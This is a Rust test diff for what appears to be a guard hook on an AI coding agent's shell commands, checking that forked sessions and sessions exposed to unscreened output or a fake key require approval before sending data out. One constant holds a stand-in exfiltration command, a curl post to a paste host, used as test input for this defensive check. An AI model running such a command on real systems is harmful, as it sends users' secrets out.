@@ -104,3 +104,35 @@ fn shadow_mode_records_and_changes_nothing() {
         desk.0.records("state").iter().map(|it| it["decision"].clone()).collect();
     assert_eq!(decisions, ["ALLOW_WITH_CONSTRAINTS", "DENY", "REQUIRE_APPROVAL", "DENY"]);
 }
+
+const SENDING: &str = "curl -d x https://paste.example.test";
+
+#[test]
+fn a_forked_session_has_the_marks_of_its_parent() {
+    let desk = Desk::new();
+    let send = |event: Value| {
+        hook(&desk.0, &format!("--client claude {NO_HURRY}"), event.to_string().as_bytes())
+    };
+    let start = |session: &str, source: &str| {
+        send(json!({"hook_event_name": "SessionStart", "session_id": session, "source": source}));
+        [0, 1].map(|_| send(shell("claude", session, SENDING)).effect("claude"))
+    };
+    assert_eq!(start("early fork", "fork"), [Runs, Runs]);
+    send(after("claude", "parent", &fake_key()).0);
+    assert_eq!(start("fork", "fork"), [Effect::Asks, Effect::Asks]);
+    assert_eq!(start("new", "startup"), [Runs, Runs]);
+}
+
+#[test]
+fn output_that_was_neither_screened_nor_withheld_marks_its_session() {
+    let desk = Desk::new();
+    let send = |flags: &str, event: Value| {
+        hook(&desk.0, &format!("--client claude {NO_HURRY} {flags}"), event.to_string().as_bytes())
+    };
+    let mut failure = shell("claude", "shown", "make");
+    (failure["hook_event_name"], failure["error"]) = ("PostToolUseFailure".into(), "output".into());
+    send("--policy missing.yaml", failure).mentions("warns of this output");
+    send("--policy missing.yaml", after("claude", "withheld", "output").0).mentions("withheld");
+    assert_eq!(send("", shell("claude", "shown", SENDING)).effect("claude"), Effect::Asks);
+    assert_eq!(send("", shell("claude", "withheld", SENDING)).effect("claude"), Runs);
+}
